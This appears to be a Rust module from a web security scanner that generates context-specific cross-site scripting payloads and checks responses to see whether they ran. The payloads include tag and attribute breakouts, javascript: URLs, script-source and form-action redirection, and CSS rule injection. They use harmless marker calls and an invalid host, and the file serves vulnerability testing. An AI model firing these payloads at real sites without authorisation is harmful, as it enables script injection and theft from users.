@@ -1,0 +1,146 @@
+//! The ways out of each place in a page where text can land, and whether one of them worked.
+
+use super::{
+    landing::{Landing, contents, is_based_on, loads_script, runs, submits_to},
+    script::{Syntax, syntax_at},
+};
+use crate::model::{Response, marker};
+
+/// In a payload, this stands for a call to a function that does not exist.
+const CALL: &str = "CALL";
+const ADDRESS_PAYLOAD: &str = "javascript:CALL";
+/// Here the made-up name is that of a host which cannot exist.
+const SOURCE_PAYLOAD: &str = "//CALL.invalid/";
+const FORM_PAYLOAD: &str = "//CALL.invalid/form";
+/// A rule for a made-up element, after the end of whatever selector or declaration the value stands in.
+const STYLE_PAYLOAD: &str = "]{};}CALL{order:0}";
+
+pub(crate) fn payloads(landing: &Landing) -> Vec<String> {
+    let element = |closer: &str| {
+        vec![format!("{closer}<svg onload=CALL>"), format!("{closer}<DeTaIlS open oNtOgGlE=CALL>")]
+    };
+    let fixed = |payloads: &[&str]| payloads.iter().map(|payload| payload.to_string()).collect();
+    match landing {
+        Landing::Text => element(""),
+        Landing::RawText(name) => {
+            [element(&format!("</{name}>")), fixed(if name == "style" { &[STYLE_PAYLOAD] } else { &[] })]
+                .concat()
+        }
+        Landing::Comment => element("-->"),
+        Landing::Tag => fixed(&[" onmouseover=CALL ", "><svg onload=CALL>"]),
+        Landing::Attribute => fixed(&[
+            "\"'><svg onload=CALL>",
+            "\" onmouseover=\"CALL\" x=\"",
+            "' onmouseover='CALL' x='",
+            " onmouseover=CALL ",
+        ]),
+        Landing::Address => fixed(&[ADDRESS_PAYLOAD]),
+        Landing::Source | Landing::Base => fixed(&[SOURCE_PAYLOAD]),
+        Landing::FormAction => fixed(&[FORM_PAYLOAD]),
+        Landing::Handler(syntax) => script_payloads(*syntax),
+        Landing::Script(syntax) => {
+            [script_payloads(*syntax), fixed(&["</script><svg onload=CALL>"])].concat()
+        }
+    }
+}
+
+fn script_payloads(syntax: Syntax) -> Vec<String> {
+    match syntax {
+        Syntax::Code => vec!["-CALL".into()],
+        Syntax::Quoted('`') => vec!["${CALL}".into()],
+        // The second is for code that escapes quotes but not backslashes.
+        Syntax::Quoted(quote) => vec![format!("{quote}-CALL-{quote}"), format!("\\{quote}-CALL//")],
+        Syntax::LineComment => vec!["\nCALL//".into()],
+        Syntax::BlockComment => vec!["*/CALL/*".into()],
+        Syntax::Pattern => vec!["/-CALL-/x".into()],
+    }
+}
+
+pub(crate) fn context(landing: &Landing) -> String {
+    match landing {
+        Landing::Text => "the page's text".into(),
+        Landing::RawText(name) => format!("a {name} element"),
+        Landing::Comment => "an HTML comment".into(),
+        Landing::Tag => "a tag".into(),
+        Landing::Attribute => "an attribute's value".into(),
+        Landing::Address => "an address that the browser follows".into(),
+        Landing::Source => "the address of a script".into(),
+        Landing::Base => "the base that the page's scripts are loaded from".into(),
+        Landing::FormAction => "the address of a form".into(),
+        Landing::Script(_) => "a script".into(),
+        Landing::Handler(_) => "an event handler".into(),
+    }
+}
+
+/// A payload with a fresh call in it.
+pub(crate) struct Attempt {
+    pub value: String,
+    payload: String,
+    call: String,
+}
+
+impl Attempt {
+    pub fn new(template: &str, original: &str) -> Self {
+        if [SOURCE_PAYLOAD, FORM_PAYLOAD].contains(&template) {
+            let address = template.replace(CALL, &marker());
+            return Self { value: address.clone(), payload: address.clone(), call: address };
+        }
+        let call = if template == STYLE_PAYLOAD { marker() } else { format!("{}()", marker()) };
+        let payload = template.replace(CALL, &call);
+        // Keeping the original value gets past validation, but an address must begin with its scheme.
+        let start = if template == ADDRESS_PAYLOAD {
+            ""
+        } else if original.is_empty() {
+            "1"
+        } else {
+            original
+        };
+        Self { value: format!("{start}{payload}"), payload, call }
+    }
+
+    /// It can disguise the page or take what is typed into it, but runs no script.
+    pub fn is_scriptless(&self) -> bool {
+        self.is_style() || self.is_form()
+    }
+
+    fn is_form(&self) -> bool {
+        self.payload.ends_with("/form")
+    }
+
+    fn is_style(&self) -> bool {
+        self.payload.ends_with("{order:0}")
+    }
+
+    /// What came back, if it worked.
+    pub fn what(&self) -> &'static str {
+        match () {
+            _ if self.is_style() => "a style rule",
+            _ if self.is_form() => "a destination",
+            _ if self.call.starts_with("//") => "a source of scripts",
+            _ => "a call",
+        }
+    }
+
+    pub fn ran_in(&self, response: &Response) -> bool {
+        let (html, call) = (response.text.to_ascii_lowercase(), self.call.as_str());
+        let is_rule = |css: &String| {
+            css.contains(&self.payload) && syntax_at(&css.replace("//", ""), call).contains(&Syntax::Code)
+        };
+        response.is_rendered()
+            && match () {
+                _ if self.is_style() => contents(&html, "style").iter().any(is_rule),
+                _ if self.is_form() => submits_to(&html, call),
+                _ if call.starts_with("//") => loads_script(&html, call) || is_based_on(&html, call),
+                _ => runs(&html, call),
+            }
+    }
+
+    pub fn highlight<'a>(&'a self, response: &'a Response) -> &'a str {
+        let text = response.text.to_ascii_lowercase();
+        let found = [self.payload.trim(), &self.call].into_iter().find_map(|part| {
+            let start = text.find(&part.to_ascii_lowercase())?;
+            response.text.get(start..start + part.len())
+        });
+        found.unwrap_or(&self.call)
+    }
+}
